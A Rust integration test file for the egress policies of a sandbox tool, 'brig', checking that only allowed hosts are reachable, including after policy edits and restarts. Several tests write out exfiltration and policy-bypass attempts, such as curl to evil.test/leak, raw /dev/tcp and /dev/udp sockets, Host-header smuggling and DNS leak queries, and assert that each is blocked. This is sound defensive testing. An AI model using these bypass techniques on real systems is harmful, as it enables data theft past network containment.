//! Egress policies, against servers on another machine of the test's own.

use std::io::{BufRead, BufReader, Write};
use std::net::UdpSocket;
use std::sync::{Arc, Mutex};

use serde_json::json;

use crate::support::{HOST_ADDRESS, REMOTE_ADDRESS, Started, World, echo_tcp, echo_udp, greet};

/// Every name is the one web server's, and the guest trusts its CA.
fn with_web() -> (World, Started) {
    let mut world = World::new().with_kernel();
    world.certificates("DNS:a.good.test,DNS:b.good.test,DNS:bad.good.test,DNS:evil.test");
    world.set("SSL_CERT_FILE", "ca.crt");
    let server = world.remote(|| {
        echo_tcp("0.0.0.0:7");
        echo_tcp("0.0.0.0:53");
        [7, 53, 443].iter().for_each(|port| echo_udp(&format!("0.0.0.0:{port}")));
        world.web_server()
    });
    world.hosts(&format!("{REMOTE_ADDRESS} a.good.test b.good.test bad.good.test evil.test\n{HOST_ADDRESS} near.good.test"));
    (world, server)
}

/// What reaches the host's name server, which knows no name.
fn name_server() -> Arc<Mutex<String>> {
    let (socket, asked) =
        (UdpSocket::bind("127.0.0.1:53").unwrap(), Arc::new(Mutex::new(String::new())));
    let noted = Arc::clone(&asked);
    std::thread::spawn(move || {
        let mut query = [0; 512];
        while let Ok((size, from)) = socket.recv_from(&mut query) {
            *noted.lock().unwrap() += &String::from_utf8_lossy(&query[..size]);
            query[2..4].copy_from_slice(&[0x81, 0x83]);
            socket.send_to(&query[..size], from).unwrap();
        }
    });
    asked
}

#[test]
fn under_default_deny_only_an_allowed_name_is_a_way_out() {
    let (world, _server) = with_web();
    let asked = name_server();
    greet("0.0.0.0:80", "the host's");
    world.policy("base", r#"default: deny, allow: [{host: "*.good.test"}]"#);
    world.policy("more", "default: allow, deny: [{host: BAD.good.test.}]");
    world.shell("brig policy attach base host; brig policy attach more host").ok();

    // First as it is made, then after a restart.
    for _ in 0..2 {
        world
            .guest(&format!("curl -sS {REMOTE_ADDRESS}/leak"))
            .fails(7, &format!("→ brig policy allow base {REMOTE_ADDRESS}"));
        assert_eq!(
            world
                .guest("curl -sS a.good.test/page https://a.good.test/page")
                .succeeds_with("")
                .ok(),
            "page\npage\n"
        );
        world.brig("stop host").ok();
    }
    world.guest("curl -sS a.good.test/page").ok();
    let to_good = "--connect-to ::a.good.test:";
    for (attempt, status, said) in [
        ("curl -sS evil.test/leak".into(), 6, "evil.test (base: default deny)"),
        ("curl -sS bad.good.test/leak".into(), 6, "→ brig policy edit more"),
        ("curl -sS near.good.test".into(), 7, "the host's own address"),
        (
            format!("curl -sS {to_good} https://evil.test/leak"),
            35,
            "evil.test:443 (base: default deny)",
        ),
        (format!("curl -sS {to_good} https://b.good.test/leak"), 35, "another name's address"),
        ("curl -sS -H 'Host: evil.test' a.good.test/leak || exit 1".into(), 1, "evil.test:80"),
        (
            "curl -sS a.good.test/page --next -H 'Host: evil.test' a.good.test/leak".into(),
            56,
            "evil.test:80",
        ),
        (format!("curl -sS {REMOTE_ADDRESS}/leak || exit 1"), 1, "base: default deny"),
        ("curl -sS --http2-prior-knowledge a.good.test/leak || exit 1".into(), 1, "cannot be read"),
        ("echo > /dev/tcp/a.good.test/53".into(), 1, "another DNS server"),
        ("exec 3<>/dev/udp/a.good.test/53; echo >&3; read <&3".into(), 1, "another DNS server"),
        ("exec 3<>/dev/udp/a.good.test/443; echo >&3; read <&3".into(), 1, "QUIC"),
        ("exec 3<>/dev/udp/192.0.2.3/7; echo >&3; read <&3".into(), 1, "default deny"),
        ("ping -c1 a.good.test".into(), 1, "only TCP and UDP"),
    ] {
        let attempt: String = attempt;
        world.guest(&attempt).fails(status, said);
    }
    assert!(!world.read("requests").contains("leak"));
    assert_eq!(
        world
            .guest("exec 3<>/dev/udp/a.good.test/7; echo back >&3; head -1 <&3")
            .succeeds_with("")
            .stderr,
        ""
    );

    world.guest(r"for query in 'leak.test' 'txt leak.test' '+tcp aaaa leak.test' 'leak\.good.test' 'txt sent.good.test'; do dig $query; done").ok();
    let asked = asked.lock().unwrap().clone();
    assert!(asked.contains("sent") && !asked.contains("leak"), "{asked:?}");
    let log = world.brig("logs --gateway host").ok();
    assert!(log.contains("refused dns evil.test: base: default deny; `brig policy allow base evil.test` allows it\n"), "{log}");
}

#[test]
fn a_changed_policy_holds_in_the_running_sandbox() {
    let (world, _server) = with_web();
    world.guest("touch /tmp/same-boot").ok();
    let talk = |name: &str| {
        let mut command = world
            .start(&format!("brig sh host -c 'exec 3<>/dev/tcp/{name}/7; cat <&0 >&3 & cat <&3'"));
        let mut stdin = command.0.stdin.take().unwrap();
        let mut lines = BufReader::new(command.0.stdout.take().unwrap()).lines();
        move || {
            let _ = (&command, stdin.write_all(b"there\n"));
            lines.next().is_some()
        }
    };
    let mut bare = talk(REMOTE_ADDRESS);
    assert!(bare());
    let mut named = talk("a.good.test");
    assert!(named());

    world.policy("p", "default: deny, allow: [{host: a.good.test}]");
    world.brig("policy attach p host").succeeds_with("in force on host");
    assert!(named() && !bare());
    world.run("EDITOR='sed -i s/a.good/b.good/' brig policy edit p").ok();
    assert!(!named());

    // The command that brig names does allow them, with no other command between.
    let said = world.guest("curl -sS a.good.test evil.test").fails(6, "").stderr;
    let command = said.lines().last().unwrap().trim_start_matches("brig: → ");
    assert_eq!(command, "brig policy allow p a.good.test evil.test");
    let mut waiting = world.start(
        "brig sh host -c 'echo; read; curl -sS a.good.test/page; read; curl -sS a.good.test/page'",
    );
    let (mut stdin, mut lines) =
        (waiting.0.stdin.take().unwrap(), BufReader::new(waiting.0.stdout.take().unwrap()).lines());
    lines.next();
    world.run(command).ok();
    stdin.write_all(b"\n").unwrap();
    assert_eq!(lines.next().unwrap().unwrap(), "page");
    world.brig("policy rm p --force").succeeds_with("nothing leaves host now");
    stdin.write_all(b"\n").unwrap();
    assert_eq!(waiting.status(), 6);
    world.brig("policy detach p host").ok();

    world.policy("open", "default: allow, deny: [{host: evil.test}]");
    world.brig("policy attach open host").ok();
    world.guest(&format!("cat /tmp/same-boot; curl -sS {REMOTE_ADDRESS}/page")).ok();
    world
        .guest("curl -sS --connect-to ::a.good.test: https://evil.test/")
        .fails(35, "open: deny evil.test");
    world.policy(
        "open",
        "default: allow, allow: [{host: a.good.test}], deny: [{cidr: 192.0.2.9/24}]",
    );
    world.guest("curl -sS a.good.test").fails(7, "open: deny 192.0.2.9/24");
}

mod outside {
    use super::*;

    #[test]
    fn real_tools_work_under_a_policy_that_was_learnt() {
        let (world, _server) = with_web();
        world.shell(r#"
        git init -q made; git -C made -c user.name=n -c user.email=e commit -q --allow-empty -m made
        git clone -q --bare made www/repo.git; git -C www/repo.git update-server-info
        mkdir package tiny-1.dist-info; echo '{"name": "tiny", "version": "1.0.0"}' > package/package.json; tar -czf www/tiny.tgz package
        printf 'Metadata-Version: 2.1\nName: tiny\nVersion: 1\n' > tiny-1.dist-info/METADATA; echo 'Wheel-Version: 1.0' > tiny-1.dist-info/WHEEL
        touch tiny-1.dist-info/RECORD; python3 -m zipfile -c www/tiny-1-py3-none-any.whl tiny-1.dist-info"#).ok();
        world.brig("run host demo -d").ok();
        let mut following = world.start("brig network log host --follow --json");
        // Both names have one address, and are told apart by what the connections carry.
        world.guest("getent hosts a.good.test b.good.test; curl -sS --resolve a.good.test:443:192.0.2.2 https://a.good.test/page http://b.good.test/page").ok();
        assert!(
            following
                .first_line()
                .starts_with(r#"{"apiVersion":"brig.sh/v1alpha1","kind":"NetworkLog""#)
        );
        world.guest("curl -sS b.good.test/page; ! curl -s near.good.test").ok();
        world.brig("stop host").ok();

        let log = world.brig("network log host --json").json();
        let rows = log["data"]["destinations"].as_array().unwrap();
        let summary: Vec<_> = rows
            .iter()
            .map(|row| json!([row["host"], row["port"], row["verdict"], row["count"]]))
            .collect();
        assert_eq!(
            json!(summary),
            json!([
                ["a.good.test", 443, "allowed", 1],
                ["b.good.test", 80, "allowed", 2],
                ["near.good.test", 80, "refused", 1]
            ])
        );
        assert!(
            rows[0]["bytesSent"].as_u64() > Some(500)
                && rows[0]["bytesReceived"].as_u64() > Some(500)
                && rows[0]["rule"] == "no policy"
        );
        assert!(
            world
                .brig("network log host")
                .ok()
                .starts_with("DESTINATION        PROTO  VERDICT  COUNT  SENT ")
        );
        world.brig("policy create learnt --from host").ok();
        let egress =
            json!({"default": "deny", "allow": [{"host": "a.good.test"}, {"host": "b.good.test"}]});
        assert_eq!(world.brig("policy show learnt --json").json()["egress"], egress);

        world.brig("policy attach learnt host").ok();
        let tools = "git clone -q https://a.good.test/repo.git
        /usr/bin/python3 -m pip -q --disable-pip-version-check download --no-index https://b.good.test/tiny-1-py3-none-any.whl
        npm --offline=false --no-update-notifier --silent pack https://a.good.test/tiny.tgz
        curl -sS --http2 -w '%{http_version}\\n' https://a.good.test/page
        for scheme in http https; do curl -sN -m 60 $scheme://a.good.test/events > $scheme & until [ -s $scheme ]; do sleep 0.2; done; kill $!; done
        exec 3<>/dev/tcp/a.good.test/80; printf 'GET / HTTP/1.1\\r\\nHost: a.good.test\\r\\nConnection: upgrade\\r\\nUpgrade: websocket\\r\\n\\r\\n' >&3
        read <&3; read <&3; printf '\\201\\005frame' >&3; head -c7 <&3 | tail -c5";
        assert_eq!(world.guest(tools).ok(), "tiny-1.0.0.tgz\npage\n2\nframe");
        world.shell("cd demo; ls repo/.git tiny-1-py3-none-any.whl").ok();
        world
            .guest("git clone -q https://evil.test/repo.git other")
            .fails(128, "evil.test (learnt: default deny)");
    }
}
